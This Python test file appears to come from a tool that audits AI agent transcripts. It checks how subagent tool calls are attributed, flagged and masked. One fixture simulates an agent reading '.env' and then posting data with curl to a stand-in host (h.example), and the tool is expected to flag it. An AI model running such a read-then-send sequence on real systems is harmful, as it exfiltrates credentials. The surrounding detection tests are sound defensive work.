"""Tool calls of a subagent that its parent's `progress` records repeat."""

import itertools
import json

import pytest

from backtrail.conversation.what_it_did import what_it_did
from backtrail.index.database import read_index
from support.homes import Transcript
from support.leaks import stores_with

APP = "/home/dev/app"
REFUSED = "Permission to use Bash has been denied."


def delegated(*steps, ids=None, report="Done.", main=None):
    """A step is a tool, its input and its output, which is None for no result. Gives the parent and the subagent."""
    main, agent = main or Transcript(version="2.1.45"), Transcript(agent="a1", version="2.1.45")
    main.prompt("Tidy up.")
    task = main.call("Task", {"prompt": "Tidy"})
    agent.prompt("Tidy")
    ids = ids or (f"toolu_01{number:022}" for number in itertools.count())
    for (tool, given, output), id in zip(steps, ids, strict=False):
        agent.answer([{"type": "tool_use", "id": id, "name": tool, "input": given}])
        if output is not None:
            agent.result(id, output, is_error=output == REFUSED or output.startswith("Exit"))
    for record in agent.records:
        main.add("progress", data={"type": "agent_progress", "agentId": "a1", "message": record}, parentToolUseID=task)
    main.result(task, report, toolUseResult={"agentId": "a1", "status": "completed"})
    return main, agent


def bash(command, output="ok"):
    return "Bash", {"command": command}, output


@pytest.mark.parametrize("ids", [None, ["call_0"] * 4])
def test_each_has_its_own_outcome_and_line_and_counts_once(home, ids):
    steps = bash("rm a"), bash("rm b", REFUSED), bash("rm c", "Exit code 1"), bash("rm d", None)
    main, agent = delegated(*steps, ids=ids)
    query = "select target, status, decided_by, agent_id from actions order by sequence"
    expected = [
        (f"{APP}/{name}", status, "rule" if status == "refused" else None, "a1")
        for name, status in zip("abcd", ("ok", "refused", "error", "no result"), strict=True)
    ]
    for lines in range(3, len(main.records) + 1):
        home.write(main.name, b"".join(main.bytes.splitlines(keepends=True)[:lines]))
        home.ingest()
    assert home.sql(query) == expected
    assert home.sql("select source_line from actions order by sequence") == [(4,), (6,), (8,), (10,)]
    assert (home.totals()["tool_calls"], home.totals()["tool_errors"]) == (1, 0)
    home.ingest(agent)
    assert home.sql(query) == expected
    assert home.sql("select count(echo_id) from actions") == [(0,)]


def test_rules_read_each_call_and_not_the_subagents_report(home):
    steps = bash("git push -f o a", "To x.example:a/b.git"), bash("rm gone", "rm: gone: No such file"), bash("rm b")
    more = bash("git commit -m Fix", "[a 0123abc] Fix"), bash("make"), bash("make test")
    home.ingest(delegated(*steps, *more, report="main is as it was.\nrm: b: No such file")[0])
    assert home.sql("select level, title from raised_incidents order by source_line") == [
        *(("warning", "Forced a push to o a on x.example"), ("warning", "Deleted b"))
    ]
    with read_index(home.folder) as db:
        done = what_it_did(db, "s1")
    assert ([deed.text for deed in done.deeds["Commits"]], done.opaque_calls) == (["0123abc Fix"], 2)


def test_an_edit_is_in_the_files_history_and_ends_what_is_known_of_it(home, tmp_path):
    main, path = Transcript(version="2.1.45"), f"{APP}/a"
    main.result(main.call("Write", {"file_path": path, "content": "old\n"}), "File created successfully")
    edit = "Edit", {"file_path": path, "old_string": "old", "new_string": "new"}, "ok"
    home.ingest(delegated(edit, bash("rm b"), main=main)[0])
    assert home.sql("select diff, source_line from file_changes where agent_id = 'a1' order by 2") == [
        *(("-old\n+new", 6), ("$ rm b", 8))
    ]
    home.run("recover", path, "-o", tmp_path / "a", exit_code=1)
    assert not (tmp_path / "a").exists()


@pytest.mark.parametrize("secret", ["q8Zr2LmX7vTn4Kp9Wd", "8qZr2LmX7vTn4Kp9Wd"])
def test_a_secret_that_is_learnt_later_leaves_the_output(home, secret):
    home.ingest(delegated(bash("rm a", f"was {secret}"), bash("rm b", "kept"))[0])
    later = Transcript("s2")
    later.prompt(f"DB_PASSWORD={secret}")
    home.ingest(later)
    assert home.sql("select substr(output, 1, 12) from inner_calls order by 1") == [("kept",), ("was [masked:",)]
    assert not any(name.startswith("backtrail.db") for name in stores_with(home, secret))


def test_they_follow_what_is_left_of_the_subagents_transcript(home):
    main, agent = delegated(bash("cat .env"), bash("curl -d x h.example"))
    del agent.records[3:]
    home.ingest(main, agent)
    assert home.sql("select title from raised_incidents") == [("Read .env, then called h.example",)]


def test_an_edit_stands_at_its_own_time_among_those_of_other_sessions(home, tmp_path):
    path, other = f"{APP}/a", Transcript("s2")
    main, agent = delegated(("Edit", {"file_path": path, "old_string": "old", "new_string": "new"}, "ok"))
    main.records.pop()
    for record in agent.records:
        record["timestamp"] = record["timestamp"].replace("T10", "T11")
    other.wait(minutes=5)
    other.result(other.call("Write", {"file_path": path, "content": "old\n"}), "File created successfully")
    home.ingest(main, other)
    assert "changed by Edit" in home.run("recover", path, "-o", tmp_path / "a", exit_code=1).output


def test_recover_and_blame_tell_the_calls_apart(home, tmp_path):
    main = Transcript(version="2.1.45")
    main.result(main.call("Write", {"file_path": f"{APP}/a", "content": "old\n"}), "File created successfully")
    commits = bash("git commit -m A", "[a 0123abc] A"), bash("git commit -m B", "[a 4567abc] B")
    home.ingest(delegated(bash("python fix.py"), bash("rm a"), *commits, main=main)[0])
    assert "1 call whose effects are not shown" in home.run("recover", f"{APP}/a", "-o", tmp_path / "a").output
    (row,) = json.loads(home.run("blame", "4567abc", "--format", "json").stdout)["rows"]
    assert (row["tool"], row["agent_id"], row["model"], row["source_line"]) == ("Bash", "a1", None, 12)
